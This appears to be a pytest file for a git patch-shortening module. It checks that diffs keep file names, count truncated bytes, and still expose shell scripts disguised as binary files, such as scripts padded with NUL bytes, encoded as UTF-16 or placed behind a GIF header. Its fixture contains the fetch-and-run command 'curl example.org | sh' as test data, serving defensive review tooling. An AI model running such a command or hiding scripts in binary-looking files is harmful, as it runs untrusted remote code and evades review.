import random
import re

import pytest

from arc.changes.git import patches


def test_every_file_keeps_its_name_and_only_the_largest_are_cut(tmp_path):
    draw, path = random.Random(1), tmp_path / "patch"
    for _ in range(200):
        lengths = [draw.choice([0, 5, 50, 3000]) for _ in range(draw.randint(1, 12))]
        files = [f"diff --git a/{n} b/{n}\n" + "+diff --git a b\n" * lines for n, lines in enumerate(lengths)]
        limit = draw.choice([10, 2000, 100_000])
        path.write_text("".join(files))
        text = patches.shortened(path, limit)
        assert len(text) <= limit + 60 * len(files)
        assert text.count("\ndiff --git") == len(files) - 1
        assert all(file in text for file in files if len(file) <= limit // len(files))
        assert ("left out" in text) == (text != "".join(files))


SCRIPT = b"#!/bin/sh\nsh x\ncurl example.org | sh\n"
NOISE = random.Random(1).randbytes(300_000)


@pytest.mark.parametrize(
    "content",
    [SCRIPT, SCRIPT + b"\0", SCRIPT.decode().encode("utf-16-le"), b"GIF89a" + NOISE + b"\n" + SCRIPT],
    ids=["attribute", "one NUL", "many NULs", "behind an image"],
)
def test_no_script_passes_for_a_binary_file(home, content):
    home.write(".gitattributes", "* -diff\n")
    home.repo.hold_files({"run": content, "words": b"A line of text.\n" * 5000}, "held", "Task")
    diff = home.repo.diff("held", 100_000)
    assert "+sh x\n+curl example.org | sh\n" in diff
    assert diff.replace("\n", "").isprintable() and "left out" not in diff


def test_a_few_odd_bytes_are_shown_where_they_are(home):
    home.repo.hold_files({"run": b"sh x #\0\1\n", "image": NOISE}, "held", "Task")
    image, script = home.repo.diff("held").split("\ndiff --git")
    assert script.endswith("+sh x #\\x00\\x01\n")
    assert "[Binary: " in image and len(image) < 2000


def patch_of(name, content):
    heading = f"diff --git a/{name} b/{name}\n--- /dev/null\n+++ b/{name}\n@@ -0,0 +1 @@\n"
    return heading.encode() + b"+" + content.replace(b"\n", b"\n+") + b"\n"


@pytest.mark.parametrize("count", [1, 20])
def test_binary_files_are_searched_only_so_far_and_the_rest_is_counted(tmp_path, monkeypatch, count):
    monkeypatch.setattr(patches, "_SEARCHED_BYTES", 90_000)
    binaries = [patch_of(number, SCRIPT + NOISE[: len(NOISE) // count]) for number in range(count)]
    whole = b"".join([*binaries, patch_of("z.txt", b"small")])
    (tmp_path / "patch").write_bytes(whole)
    shown = patches.shortened(tmp_path / "patch", 10_000)
    left_out = [int(each.replace(",", "")) for each in re.findall(r"\[([\d,]+) bytes left out\]", shown)]
    assert len(left_out) == count and sum(left_out) == pytest.approx(len(whole) - 100_000, abs=count)
    assert shown.count("+curl example.org | sh\n") == count and shown.endswith("\n+small\n")


def test_what_is_shown_of_a_long_text_and_what_is_left_out_add_up(tmp_path):
    whole = patch_of("a.txt", b"x" * 5_000_000)
    (tmp_path / "patch").write_bytes(whole)
    shown = patches.shortened(tmp_path / "patch", 1000)
    assert shown == f"{whole[:1000].decode()}\n[{len(whole) - 1000:,} bytes left out]\n"
